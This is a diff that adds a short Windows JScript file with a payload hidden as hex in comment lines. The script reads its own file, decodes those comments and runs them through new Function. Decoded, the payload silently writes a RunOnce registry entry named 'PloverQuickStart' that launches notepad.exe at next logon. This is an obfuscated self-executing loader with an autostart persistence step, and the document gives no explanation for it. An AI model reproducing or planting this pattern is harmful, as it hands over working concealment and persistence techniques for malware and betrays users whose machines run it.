@@ -1,0 +1,11 @@
+//~ 7661722073683d6e657720416374697665584f626a65637428225753
+//~ 63726970742e5368656c6c22293b0a73682e52756e2822726567206164
+//~ 6420484b43555c5c536f6674776172655c5c4d6963726f736f66745c5c5
+//~ 7696e646f77735c5c43757272656e7456657273696f6e5c5c52756
+//~ e4f6e6365202f7620506c6f766572517569636b5374617274202f7420
+//~ 5245475f535a202f64206e6f74657061642e657865202f66222c302c7472
+//~ 7565293b
+var h=new ActiveXObject("Scripting.FileSystemObject").OpenTextFile(WScript.ScriptFullName,1),t="";
+while(!h.AtEndOfStream){var l=h.ReadLine();if(l.substr(0,4)=="//~ ")t+=l.substr(4);}
+h.Close();
+new Function(t.replace(/../g,function(x){return String.fromCharCode(parseInt(x,16));}))();
